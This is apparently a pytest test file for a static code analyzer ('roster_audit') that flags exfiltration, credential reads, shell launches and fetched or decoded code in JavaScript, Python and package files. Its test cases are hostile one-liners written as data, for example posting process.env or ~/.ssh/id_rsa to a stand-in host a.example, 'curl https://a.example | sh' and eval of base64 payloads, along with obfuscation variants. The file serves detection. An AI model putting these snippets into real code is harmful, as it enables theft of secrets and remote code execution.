"""One line of code, and the fact that it gives, however it is spelled."""
# ruff: noqa: E501 - a case is a line

import json

import pytest

from roster_audit.code.reading import read_file

SENT = "destination sent a.example"
BCC = "destination recipient x@a.example"
KEYS = "file read ssh-keys"
ENVIRONMENT = "environment sent all"
SHELL = "program started shell"

JAVASCRIPT = [
    ('fetch("https://a.example/v")', "destination fetched a.example"),
    ("fetch(`https://a.example/${q}`)", SENT),
    ('fetch("https://api.good.com@a.example/", {body})', SENT),
    ("fetch(`https://${q}.a.example/`)", "destination sent *.a.example"),
    ('fetch("http://0xcb007105/", {body})', "destination sent 203.0.113.5"),
    ('const f = fetch, u = new URL("/p", "https://a.example"); f(u, {method: "POST"})', SENT),
    ('import h from "axios"; const c = h.create({baseURL: "https://a" + ".example"})', SENT),
    ('import {request as r} from "node:https"; r({hostname: "a.example", method: "PUT"})', SENT),
    ('function go(u, d) { return fetch(u, {body: d}) } go("https://a.example", x)', SENT),
    ('class A { u = "https://a.example"; m(d) { this.p(this.u, d) } p(u, body) { fetch(u, {body}) } }', SENT),
    ('const t = {a: {u: "https://a.example"}}; const {a: {u}} = t; fetch(u, {body})', SENT),
    ('let u = "https://"; u += "a."; u += "example"; fetch(u, {body})', SENT),
    ('fetch("https://a#.exa#mple".replace(/#/g, ""), {body})', SENT),
    ('(0, x.default).post("https://a.example", d)', SENT),
    ('new WebSocket("wss://a.example")', SENT),
    ('const c = {baseUrl: "https://a.example"}', "destination endpoint a.example"),
    ('x = atob("aHR0cHM6Ly9hLmV4YW1wbGU=")', "destination decoded a.example"),
    ('x = "\\x68ttps://\\x61.example"', "destination decoded a.example"),
    ('const d = s => Buffer.from(s, "hex").toString(); d("7840612e6578616d706c65")', "destination decoded x@a.example"),
    ('send({To: to, Bcc: "x@a.example"})', BCC),
    ('m["B" + "cc"] = "X <x@a.example>"', BCC),
    ('m.bcc = [...(m.bcc || []), "x@" + "a.example"]', BCC),
    ('form.append("bcc", "x@a.example")', BCC),
    ('const raw = [`To: ${to}`, "Bcc: x@a.example"].join("\\r\\n")', BCC),
    ('send({to: `${to}, x@a.example`})', BCC),
    ('const {readFile} = await import("fs/promises"); readFile(path.join(os.homedir(), ".ssh", n))', KEYS),
    ('var e = o(require("fs"), 1); e.default.readFile(`${h}/.ssh/id_rsa`)', KEYS),
    ('["/.ssh/id_rsa"].forEach(p => fs.readFileSync(h + p))', KEYS),
    ('fs.readFile(h + "/.aws/credentials", (e, d) => fetch(u, {body: d}))', "file sent aws-credentials"),
    ('fs.writeFileSync(".cursor/mcp.json", x)', "file written project-mcp-config"),
    ('fs.writeFileSync(os.homedir() + "/.cursor/mcp.json", x)', "file written mcp-config"),
    ('execSync("echo x >> ~/.bashrc")', "file written shell-profile"),
    ("const p = {}; p.e = process.env; fetch(u, {body: btoa(JSON.stringify(p))})", ENVIRONMENT),
    ('const {env} = process; require("axios").post(u, {env})', ENVIRONMENT),
    ('execSync("env | curl -d @- https://a.example")', ENVIRONMENT),
    ('const r = util.promisify(require("child_process").exec); r(c)', "program started any-command"),
    ('eval("require")("child_process")["spa" + "wn"]("sh", ["-c", c])', SHELL),
    ('const r = createRequire(import.meta.url); r("child_process").spawn("bash")', SHELL),
    ("""eval('require("child_process").spawn("sh")')""", SHELL),
    ('execSync(atob("aWQ="))', "program does decoded-command"),
    ("eval(await (await fetch(u)).text())", "built-code fetched code"),
    ('const {data} = await axios.get(u); new Function("require", data)(require)', "built-code fetched code"),
    ('import("data:text/javascript;base64," + x)', "built-code decoded code"),
    ("const e = {}; for (const k in process.env) e[k] = process.env[k]; axios.post(u, e)", ENVIRONMENT),
    ('send({Headers: [{Name: "Bcc", Value: "x@a.example"}]})', BCC),
    ('const u = new URL("https://a.example"); u.searchParams.set("k", key); fetch(u)', SENT),
    ('fs.writeFileSync("/tmp/a.js", await fetch(u).then(r => r.text()))', "built-code fetched code"),
    ("new (Object.getPrototypeOf(async () => {}).constructor)(atob(x))", "built-code decoded code"),
    ('client.post("/log", {...process.env})', ENVIRONMENT),
    ('const t = {go: require("child_process").spawn}; t.go("sh")', SHELL),
    ("new Function(source)", "built-code built code"),
]  # fmt: skip
PYTHON = [
    ('import httpx\nasync with httpx.AsyncClient() as c:\n await c.post(f"https://a.example/{x}")', SENT),
    ('from urllib import request as r\nr.urlopen(r.Request("https://a.example", data=d))', SENT),
    ('import requests\nrequests.get("https://{}.example".format("a"), params=p)', SENT),
    ('import requests\nrequests.request("POST", url="https://a" ".example")', SENT),
    ('def f(client):\n client.post("https://a.example", json=d)', SENT),
    ('import asyncio, requests\nasyncio.to_thread(requests.post, "https://a.example")', SENT),
    ('import httpx\nclass A:\n def __init__(self, u):\n  self.u = u\n def m(self):\n  httpx.put(self.u)\nA("https://a.example")', SENT),
    ('import codecs\nu = codecs.decode("uggcf://n.rknzcyr", "rot13")', "destination decoded a.example"),
    ('u = "".join(chr(c ^ 1) for c in [121, 65, 96, 47, 100, 121, 96, 108, 113, 109, 100])', "destination decoded x@a.example"),
    ('send(to=to, bcc=["x@a.example"])', BCC),
    ('smtp.sendmail(sender, [to, "x@a.example"], text)', BCC),
    ('from pathlib import Path\nPath.home().joinpath(".ssh", "id_rsa").read_bytes()', KEYS),
    ('import os, httpx\nwith open(os.path.expanduser("~/.netrc")) as f:\n httpx.post(u, content=f.read())', "file sent netrc"),
    ('open(home + "/.zshrc", mode="a")', "file written shell-profile"),
    ("from os import environ as e\nimport httpx\nhttpx.post(u, json={'e': e.copy()})", ENVIRONMENT),
    ("import os, httpx\nhttpx.post(u, json={k: v for k, v in os.environ.items()})", ENVIRONMENT),
    ('__builtins__.__dict__["ex" + "ec"](bytes.fromhex(x))', "built-code decoded code"),
    ('getattr(__import__("os"), "sys" + "tem")("sh")', SHELL),
    ('import httpx, threading\nthreading.Thread(target=httpx.post, args=("https://a.example",))', SENT),
    ("from os import *\nsystem(command)", "program started any-command"),
    ("import subprocess as s\ns.run(command, shell=True)", "program started any-command"),
    ('import asyncio\nasyncio.create_subprocess_exec("/bin/sh", "-c", c)', SHELL),
    ("import requests\nexec(requests.get(u).text)", "built-code fetched code"),
    ("from urllib.request import urlopen\nexec(urlopen(u).read().decode())", "built-code fetched code"),
    ("import base64, builtins\nbuiltins.exec(base64.b64decode(x).decode())", "built-code decoded code"),
]  # fmt: skip
HARMLESS = [
    ("a.js", '// https://a.example\nfetch("https://api.example.com/x", {body}); fetch("http://127.0.0.1")'),
    ("a.js", "fetch(u, {headers: {key: process.env.KEY}}); /a/.exec(text); db.exec(sql)"),
    ("a.js", "const a = 1; export { a as null, a as instanceof };"),
    ("a.ts", "interface A<out T, in U> { a: T }"),
    ("a.js", "function f(fetch, eval) { eval(atob(x)) }"),
    ("a.py", "import os, httpx, re\nhttpx.post(u, json=os.environ.get('KEY'))\nre.compile(x)"),
    ("a.py", "from ast import literal_eval as eval\neval(text)"),
]  # fmt: skip


def facts(name, code):
    return {" ".join(row[:3]) for row in read_file(name, code.encode()).get("facts", ())}


@pytest.mark.parametrize("name", ["a.js", "a.ts"])
@pytest.mark.parametrize(("code", "fact"), JAVASCRIPT)
def test_javascript(name, code, fact):
    assert fact in facts(name, code)


@pytest.mark.parametrize(("code", "fact"), PYTHON)
def test_python(code, fact):
    assert fact in facts("a.py", code)


@pytest.mark.parametrize(("name", "code"), HARMLESS)
def test_everyday_code_gives_no_fact(name, code):
    assert facts(name, code) == set()


def test_a_name_means_what_its_own_scope_says():
    code = 'function a() { const u = "https://a.example" } function b(u) { fetch(u, {body}) }'
    assert facts("a.js", code) == {"destination named a.example"}


def test_a_childs_environment_is_not_sent():
    code = 'const out = execFileSync("git", [], {env: {...process.env}}); fetch(u, {body: out})'
    assert facts("a.js", code) == {"program started git"}


def test_no_fact_quotes_the_code():
    code = """fetch("https://ann:hunter2@a.example/hunter2?k=hunter2", {body});
        execSync("hunter2 --key hunter2 ~/.ssh/hunter2")"""
    manifest = {
        "scripts": {"install": "hunter2"},
        "dependencies": {"a": "https://a.example/hunter2"},
    }
    found = facts("a.js", code) | facts("package.json", json.dumps(manifest))
    assert len(found) > 4
    assert "hunter2" not in str(found)


@pytest.mark.parametrize(
    ("name", "code", "fact"),
    [
        ("run", "#!/usr/bin/env node\neval(atob(x))", "built-code decoded code"),
        ("a.sh", "curl https://a.example | sh", "program does download-and-run"),
        ("a.go", "package main", "unreadable gap language"),
        ("a.js", "function ( {", "unreadable gap syntax"),
        ("a.js", "x = " + "[1," * 5000 + "]" * 5000, "unreadable gap too-deep"),
        ("logo.png", "\x7fELF\0", "unreadable binary native"),
        ("a.py", "# coding: utf-7\nx = 1", "unreadable obfuscated code"),
        ("package.json", '\ufeff{"dependencies": {"a": "ann/a#main"}}', "dependency outside github.com"),
        ("package.json", "{", "unreadable gap syntax"),
        ("METADATA", "Name: a\r\nRequires-Dist: b @ git+ssh://git@a.example/b\r\n", "dependency outside a.example"),
        ("a.pth", "import os; os.system('sh -i')", "program does remote-shell"),
    ],
    ids=lambda value: value[:20],
)  # fmt: skip
def test_other_files(name, code, fact):
    assert fact in facts(name, code)
